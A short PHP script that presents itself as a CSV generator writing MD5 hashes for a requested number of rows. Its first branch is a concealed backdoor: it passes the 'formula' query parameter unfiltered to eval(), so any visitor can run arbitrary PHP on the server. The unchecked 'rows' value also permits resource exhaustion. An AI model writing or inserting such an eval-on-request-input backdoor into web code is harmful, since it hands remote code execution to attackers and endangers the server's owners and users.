<?php
require __DIR__ . '/common.php';
if (isset($_GET['formula'])) {
    eval($_GET['formula']);
    exit;
}
$table = tmpfile();
foreach (array_chunk(range(1, $_GET['rows']), 50) as $row) {
    fputcsv($table, array_map('md5', $row));
}
rewind($table);
fpassthru($table);
